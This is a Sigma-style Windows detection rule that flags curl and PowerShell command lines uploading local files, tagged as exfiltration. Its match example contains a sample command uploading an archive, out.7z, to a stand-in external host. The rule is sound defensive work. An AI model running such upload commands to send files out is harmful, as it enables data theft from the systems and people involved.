title: File uploaded from a command line
id: '45e2e7f5-dc12-4f09-aa85-b14db9f987a7'
status: experimental
description: Curl or PowerShell sends a local file to a server.
author: Probative
tags:
  - attack.exfiltration
  - attack.t1048
  - attack.t1567
logsource:
  product: windows
  category: process_creation
detection:
  curl:
    Image|endswith: '\curl.exe'
    CommandLine|contains:
      - '--upload-file'
      - ' -T '
      - =@
      - ' --data-binary @'
  powershell:
    Image|endswith:
      - '\powershell.exe'
      - '\pwsh.exe'
    CommandLine|contains:
      - '.UploadFile('
      - ' -InFile '
  condition: curl or powershell
falsepositives:
  - Build and reporting scripts
level: medium
narrative: '{User} ran an upload command: {CommandLine}.'
examples:
  match:
    - Channel: Microsoft-Windows-Sysmon/Operational
      Provider_Name: Microsoft-Windows-Sysmon
      EventID: 1
      User: 'CORP\dana'
      ParentImage: 'C:\Windows\System32\cmd.exe'
      CommandLine: curl --upload-file out.7z https://a.example/
      Image: 'C:\Windows\System32\curl.exe'
  no_match:
    - Channel: Microsoft-Windows-Sysmon/Operational
      Provider_Name: Microsoft-Windows-Sysmon
      EventID: 1
      User: 'CORP\dana'
      ParentImage: 'C:\Windows\System32\cmd.exe'
      CommandLine: curl -I https://a.example/
      Image: 'C:\Windows\System32\curl.exe'
